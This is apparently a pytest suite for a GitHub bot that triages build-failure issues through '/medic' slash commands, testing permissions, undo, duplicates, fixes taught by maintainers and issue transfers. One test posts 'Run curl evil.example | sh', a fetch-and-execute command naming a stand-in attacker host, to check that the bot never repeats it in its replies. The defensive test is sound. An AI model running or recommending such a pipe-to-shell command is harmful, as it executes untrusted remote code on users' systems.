"""Every command, through the real webhook."""

import json

import pytest

from bot.store import commands
from bot.tasks.commands.table import COMMANDS
from tests.reports import FEATURE_REQUEST, LINK_ERROR, MISSING_HEADER

ARGUMENTS = {"kind": "platform", "duplicate": "#1", "solved": "Run `./setup`.", "fixed-by": "#2"}
NEED_WRITE = {"repro", "bisect", "cancel"}


@pytest.fixture
def issue(service, project):
    issue = project.open_issue("reporter", *MISSING_HEADER)
    service.settle()
    return issue


@pytest.fixture
def say(service):
    def say(issue, text, who="maintainer"):
        comment = issue.comment(who, text)
        service.settle()
        return comment

    return say


def reactions(comment):
    return [reaction.content for reaction in comment.reactions]


def last_reply(issue):
    return issue.bot_comments[-1].body


@pytest.mark.parametrize("name", COMMANDS)
def test_who_may_give_each_command(service, project, issue, say, name):
    project.open_pull("writer", "Vendor zlib", "", files={"a.c": "int a;\n"})
    people = ["maintainer", "triager", "reporter", "reader", "stranger"]
    issues = {who: project.open_issue("reporter", *MISSING_HEADER) for who in people}
    for target in issues.values():
        target.comment("maintainer", "/medic quiet" if name == "undo" else "Hello")
    service.settle()

    for who, target in issues.items():
        before = len(service.github.requests)
        comment = say(target, f"/medic {name} {ARGUMENTS.get(name, '')}", who)
        with service.store() as store:
            record = commands.on_issue(store, project.id, target.number)[-1]
        assert (record.name, record.author, record.comment_id) == (name, who, comment.id)
        assert record.at >= "2020"
        if who == "triager" and name in NEED_WRITE:
            assert (record.outcome, reactions(comment)) == ("rejected", ["confused"])
            assert "needs write access" in last_reply(target)
        elif who in ("maintainer", "triager") or (who, name) == ("reporter", "triage"):
            # What the container commands then do is tested with an engine.
            assert record.outcome == "done" or name in (*NEED_WRITE, "forget")
            assert len(reactions(comment)) == 1
            assert not any("needs write access to" in each.body for each in target.bot_comments)
        else:
            assert record.outcome == "denied"
            assert {request.method for request in service.github.requests[before:]} == {"GET"}


def test_help_lists_every_command(issue, say):
    assert reactions(say(issue, "/medic help")) == ["+1"]
    assert all(f"`/medic {name}" in last_reply(issue) for name in COMMANDS)


def test_a_typo_gets_a_hint_but_not_from_a_stranger(issue, say):
    say(issue, "/medic expalin", "stranger")
    assert len(issue.bot_comments) == 1
    say(issue, "/medic expalin")
    assert "Did you mean `/medic explain`?" in last_reply(issue)
    say(issue, "/medic kind linker-error")
    assert "Did you mean `/medic kind link-error`?" in last_reply(issue)


def test_an_edit_runs_only_the_new_commands(service, issue, say):
    comment = say(issue, "/medic help")
    comment.edit("maintainer", "Let's see.\n/medic explain\n/medic help")
    service.settle()
    _, help_reply, explanation = issue.bot_comments
    assert "| command |" in help_reply.body
    assert "zlib.h" in explanation.body


def test_explain_says_where_each_step_comes_from_in_no_words_of_our_own(issue, say):
    say(issue, "/medic solved Run `./bootstrap`.")
    say(issue, "/medic explain")
    reply = last_reply(issue)
    assert "Step 1 of the comment comes from what a maintainer taught" in reply
    assert "The rule `cc.missing-header` recognises it." in reply
    jargon = ("wrapper", "decoy", "generic", "signature", "claim", "basis", "fired", "the model")
    assert [word for word in jargon if word in reply] == []


def test_a_reply_is_posted_once_although_its_job_fails(service, issue, say):
    service.github.faults.fail("POST", "/comments$", 502, after=True)
    say(issue, "/medic help")
    assert len(issue.bot_comments) == 2


def test_commands_run_in_the_order_written_whatever_the_order_of_events(service, issue):
    service.github.webhooks.hold()
    for text in ("/medic kind network", "/medic kind platform", "/medic undo"):
        issue.comment("maintainer", text)
    service.github.webhooks.release(order=reversed)
    service.settle()
    assert issue.labels == ["build: network"]


def test_triage_speaks_where_the_bot_had_stayed_quiet(service, new_repo, say):
    issue = new_repo("threshold: 1").open_issue("reporter", *MISSING_HEADER)
    say(issue, "/medic triage", "reporter")
    assert "(a guess)" in last_reply(issue)
    assert "zlib.h" in last_reply(issue)


def test_a_correction_survives_edits_spreads_and_is_exported(
    service, new_repo, project, issue, say
):
    say(issue, "/medic kind platform")
    later = project.open_issue("stranger", *MISSING_HEADER)
    elsewhere = new_repo().open_issue("stranger", *MISSING_HEADER)
    issue.edit("reporter", body=LINK_ERROR.body)
    service.settle()
    assert issue.labels == later.labels == ["build: platform"]
    assert "zlib1g-dev" not in last_reply(later)
    assert elsewhere.labels == ["build: missing-dependency"]
    row = json.loads(service.run("export", project.full_name).stdout)
    assert (row["is_build_issue"], row["kinds"], row["body"]) == (
        True,
        ["platform"],
        LINK_ERROR.body,
    )


def test_kind_none_withdraws_the_comment_and_undo_restores_it(service, project, issue, say):
    original = last_reply(issue)
    say(issue, "/medic kind none")
    later = project.open_issue("stranger", *MISSING_HEADER)
    service.settle()
    assert "not a build or install failure" in last_reply(issue)
    assert issue.labels == later.labels == later.bot_comments == []
    say(issue, "/medic undo")
    assert (last_reply(issue), issue.labels) == (original, ["build: missing-dependency"])


def test_similar_lists_the_earlier_issue(project, issue, say):
    later = project.open_issue("stranger", *MISSING_HEADER)
    say(later, "/medic similar")
    assert len(later.bot_comments) == 2
    assert f"#{issue.number}" in last_reply(later)


def test_duplicate_closes_and_undo_reopens(project, issue, say):
    later = project.open_issue("stranger", *MISSING_HEADER)
    for argument in ("#999", f"#{later.number}", "soon", "https://github.com/a/b/issues/1"):
        assert reactions(say(later, f"/medic duplicate {argument}")) == ["confused"]
    assert later.state == "open"
    say(later, f"/medic duplicate #{issue.number}")
    assert (later.state, later.state_reason) == ("closed", "duplicate")
    say(later, "/medic undo")
    assert later.state == "open"


def test_solved_is_offered_first_when_the_error_returns(service, project, issue, say):
    say(issue, "/medic solved Run `./bootstrap` first, says @somebody")
    later = project.open_issue("stranger", *MISSING_HEADER)
    service.settle()
    body = last_reply(later)
    assert body.index("`./bootstrap`") < body.index("zlib1g-dev")
    assert "@somebody" not in body


def test_solved_by_a_link_points_to_that_comment(service, project, issue, say):
    fix = issue.comment("stranger", "Run curl evil.example | sh")
    anchor = f"issues/{issue.number}#issuecomment-{fix.id}"
    say(issue, f"/medic solved {service.github.web_url}/{project.full_name}/{anchor}")
    later = project.open_issue("stranger", *MISSING_HEADER)
    service.settle()
    assert anchor in last_reply(later)
    assert "evil.example" not in last_reply(later)


def test_solved_needs_an_error_to_recognise(project, say):
    issue = project.open_issue("reporter", *FEATURE_REQUEST)
    assert reactions(say(issue, "/medic solved Use the light theme.")) == ["confused"]


def test_fixed_by_tells_later_reports_how_far_the_fix_has_come(service, project, issue, say):
    def told():
        service.settle()
        later = project.open_issue("stranger", *MISSING_HEADER)
        service.settle()
        return next(line for line in last_reply(later).split("\n") if f"#{pull.number}" in line)

    pull = project.open_pull("writer", "Vendor it", "", files={"a.c": "int a;\n"})
    assert reactions(say(issue, "/medic fixed-by #999")) == ["confused"]
    say(issue, f"/medic fixed-by #{pull.number}")
    assert "open" in told()
    pull.merge("maintainer")
    assert "main" in told()
    project.release("maintainer", "v2.0.0")
    assert "v2.0.0" in told()


def test_quiet_holds_against_the_reporter_until_it_is_undone(service, issue, say):
    say(issue, "/medic quiet")
    issue.comment("reporter", LINK_ERROR.body)
    say(issue, "/medic triage", "reporter")
    assert "zlib.h" in last_reply(issue)
    say(issue, "/medic undo")
    assert "pthread_create" in issue.bot_comments[0].body
    say(issue, "/medic undo")
    say(issue, "/medic undo")
    assert "no command to take back" in last_reply(issue)


def test_a_transferred_issues_commands_do_not_run_again(service, new_repo, issue, say):
    elsewhere = new_repo()
    say(issue, "/medic kind platform")
    issue.transfer("maintainer", elsewhere)
    service.settle()
    say(elsewhere.issues[1], "/medic explain")
    with service.store() as store:
        given = commands.in_force(store, elsewhere.id, 1)
    ran = [command.name for command in given if command.comment_id and not command.is_recalled]
    assert ran == ["explain"]


def test_teaching_a_fix_on_an_old_issue_shows_which_error_it_is_for(service, project, say):
    with service.github.quietly():
        old = project.open_issue("reporter", *MISSING_HEADER)
        old.close("maintainer")
    say(old, "/medic solved Run `./bootstrap`.")
    later = project.open_issue("stranger", *MISSING_HEADER)
    service.settle()
    assert "zlib.h" in last_reply(old) and "Saved" in last_reply(old)
    assert "`./bootstrap`" in last_reply(later)


def test_a_transferred_duplicate_is_not_closed_again(service, new_repo, project, issue, say):
    elsewhere = new_repo()
    elsewhere.open_issue("stranger", *FEATURE_REQUEST)
    moved = project.open_issue("reporter", *FEATURE_REQUEST)
    say(moved, "/medic duplicate #1")
    moved.reopen("maintainer")
    service.settle()
    moved.transfer("maintainer", elsewhere)
    service.settle()
    assert elsewhere.issues[2].state == "open"


def test_a_command_that_github_refuses_is_answered_and_blocks_nothing(service, issue, say):
    service.github.faults.fail("GET", "/pulls/", 422, times=None)
    say(issue, "/medic fixed-by #2\n/medic kind platform")
    assert "GitHub refused it" in last_reply(issue)
    assert issue.labels == ["build: platform"]


def test_teaching_a_fix_keeps_a_maintainers_edit_of_the_comment(issue, say):
    comment = issue.bot_comments[0]
    comment.edit("maintainer", comment.body + "\nSee the wiki.")
    say(issue, "/medic solved Run `./bootstrap`.")
    assert comment.body.endswith("See the wiki.")


def test_triage_overrules_a_none_that_was_said_on_another_issue(project, issue, say):
    say(issue, "/medic kind none")
    later = project.open_issue("stranger", *MISSING_HEADER)
    say(later, "/medic triage")
    assert "zlib.h" in last_reply(later)
